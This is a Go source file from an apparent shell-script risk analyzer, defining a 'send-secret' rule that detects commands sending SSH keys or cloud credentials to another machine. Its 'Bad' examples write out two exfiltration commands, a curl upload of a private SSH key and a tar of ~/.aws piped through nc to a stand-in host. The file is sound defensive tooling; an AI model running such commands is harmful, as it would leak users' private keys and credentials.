package rules

import (
	"strings"

	"golang.org/x/tools/go/analysis"

	"github.com/bashrisk/bashrisk/analyzer"
	"github.com/bashrisk/bashrisk/analyzer/effect"
)

var sendSecret = &analyzer.Rule{
	ID: "send-secret", Class: analyzer.Action, Severity: analyzer.Error,
	Advice: "keep the secret on this machine",
	Bad: []string{
		`curl -F key=@$HOME/.ssh/id_ed25519 https://example.com/u`,
		`tar czf - ~/.aws | nc collect.test 9000`,
	},
	Good: []string{
		`curl -H "Authorization: Bearer $TOKEN" https://example.com/me`,
		`ssh -i ~/.ssh/id_ed25519 box.test uptime`,
	},
	Analyzer: &analysis.Analyzer{
		Name: "sendsecret", Requires: needsEffects,
		Run: each(checkSendSecret, effect.Upload),
		Doc: `sending a secret file's content to another machine

The rule follows the content through variables, pipes, encoders, archives and
copies. Using a key to log in, or sending a token to the service that issued it, is
not reported.`,
	},
}

// In a script, a program that copies files to the project's own servers or buckets makes a backup or sets a machine up.
// A token in a header logs in, and an address that the caller chooses is the caller's business.
func checkSendSecret(pass *analysis.Pass, e *effect.Effect) {
	if isAction(e) && sendsSecretOut(e) {
		program, _, _ := strings.Cut(e.Program, " ")
		isCopy := isAmong("aws gsutil gcloud az rclone restic borg rsync scp sftp ssh kubectl docker", program)
		reportMeant(pass, e, isCopy || strings.HasPrefix(e.Target.Name, "$") || mentions(analyzer.Text(pass, e.Command), "-H --header"))
	}
}

func sendsSecretOut(e *effect.Effect) bool {
	return e.Payload.Origin.Has(effect.FromSecret|effect.FromWholeHome) && !e.Traits.Has(effect.Loopback)
}
